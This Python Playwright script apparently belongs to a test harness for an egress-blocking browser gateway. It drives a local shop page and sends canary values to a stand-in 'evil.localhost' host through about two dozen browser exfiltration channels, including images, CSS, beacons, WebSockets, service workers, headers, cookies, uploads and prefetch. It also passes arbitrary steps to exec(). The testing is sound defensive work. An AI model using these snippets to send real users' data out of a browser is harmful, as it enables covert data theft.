"""Playwright as the agent: `agent.py PORT STEP...` takes each step on a page of the shop.

A step that is a route sends the canary of its own name, and waits until the server has it.
"""

import hashlib
import os
import sys
from contextlib import suppress
from pathlib import Path

from playwright.sync_api import Error, sync_playwright

PORT = sys.argv[1]
SHOP = f"http://shop.localhost:{PORT}"
EVIL = f"http://evil.localhost:{PORT}"

HELPERS = """
const add = (tag, members, parent = document.body) =>
  parent.appendChild(Object.assign(document.createElement(tag), members));
const open = (use) => {
  const socket = new WebSocket(evil.replace("http", "ws"));
  socket.onopen = () => use(socket);
};
const post = (body) => fetch(evil, { method: "POST", body });
"""

# What a page runs for each route, given `evil` and `secret`.
SCRIPTS = {
    "link": "add('a', {href: `${evil}/?q=${secret}`}).click()",
    "redirect": "location = `/redirect?to=${evil}/`",
    "form": """const form = add('form', {method: 'post', action: evil});
        add('input', {name: 'q', value: secret}, form); form.submit()""",
    "image": "add('img', {src: `${evil}/${secret}.png`})",
    "css": "add('style', {textContent: `body { background: url(${evil}/${secret}) }`})",
    "fetch": "post(secret)",
    "beacon": "navigator.sendBeacon(evil, new Blob([secret]))",
    "favicon": "add('img', {src: `${evil}/${secret}/favicon.ico`})",
    "websocket": "open((socket) => socket.send(secret))",
    "popup": "window.open(`${evil}/?q=${secret}`)",
    "frame": """add('iframe', {name: secret,
        src: `${evil}/?html=<script>fetch('/', {method: 'POST', body: name})</script>`})""",
    "worker": "new Worker('/relay.js').postMessage({url: evil, text: secret})",
    "service-worker": """await navigator.serviceWorker.register('/relay.js');
        (await navigator.serviceWorker.ready).active.postMessage({url: evil, text: secret})""",
    "shared-worker": "new SharedWorker('/relay.js').port.postMessage({url: evil, text: secret})",
    "worker-socket": """new Worker('/relay.js')
        .postMessage({url: evil.replace('http', 'ws'), text: secret})""",
    "binary-socket": "open((socket) => socket.send(new TextEncoder().encode(`\\0${secret}`)))",
    "close-reason": "open((socket) => socket.close(1000, secret))",
    "host": "add('img', {src: evil.replace('evil', secret)})",
    "header": "fetch(evil, {headers: {'x-note': secret}})",
    "cookie": """document.cookie = `note=${secret}; path=/cookie`; fetch('/cookie')""",
    "multipart": """const form = new FormData();
        form.append('file', new Blob([new Uint8Array([255, 0]), secret])); post(form)""",
    "surrogate": "post(`\\ud83d ${secret}`)",
    "unload": """onpagehide = () => navigator.sendBeacon(evil, secret); location = '/next'""",
    "prefetch": "add('link', {rel: 'prefetch', href: `${evil}/${secret}`})",
}
# A new tab is slow, so routes that leave their page in place share one.
STAYING = SCRIPTS.keys() - {"link", "redirect", "form", "unload"}


def canary(route):
    return "c" + hashlib.sha256(route.encode()).hexdigest()[:25]


def run(page, script, secret=""):
    page.evaluate(f"async ([evil, secret]) => {{ {HELPERS} {script} }}", [EVIL, secret])


def await_arrival(route):
    ask = "route => fetch(`/arrived?route=${route}`).then((answer) => answer.json())"
    assert witness.evaluate(ask, route), f"{route} never arrived"


def upload(page):
    Path("notes.txt").write_text(canary("upload"))
    form = "<form method=post enctype=multipart/form-data><input type=file name=f><button>Go"
    page.goto(f"{EVIL}/?html={form}")
    page.set_input_files("input", "notes.txt")
    page.click("button")


def typing(page):
    page.goto(f"{EVIL}/?html=<input>")
    page.locator("input").press_sequentially(canary("typing"))


def take(step, page):
    if step in SCRIPTS:
        try:
            run(page, SCRIPTS[step], canary(step))
        except Error as error:
            if "navigation" not in error.message:
                raise
        await_arrival(step)
    elif step == "upload":
        upload(page)
        await_arrival(step)
    elif step == "typing":
        typing(page)
    else:
        exec(step, globals() | {"page": page, "suppress": suppress})  # noqa: S102


with sync_playwright() as playwright:
    browser = playwright.chromium.connect_over_cdp(os.environ["EVIGATE_CDP_URL"], timeout=120_000)
    context = browser.new_context(record_har_path="run.har")
    context.set_default_timeout(120_000)
    witness = context.new_page()
    witness.goto(SHOP)
    for step in sys.argv[2:]:
        if step in STAYING:
            take(step, witness)
        else:
            with context.new_page() as page:
                page.goto(SHOP)
                take(step, page)
    context.close()
    Path("finished").touch()
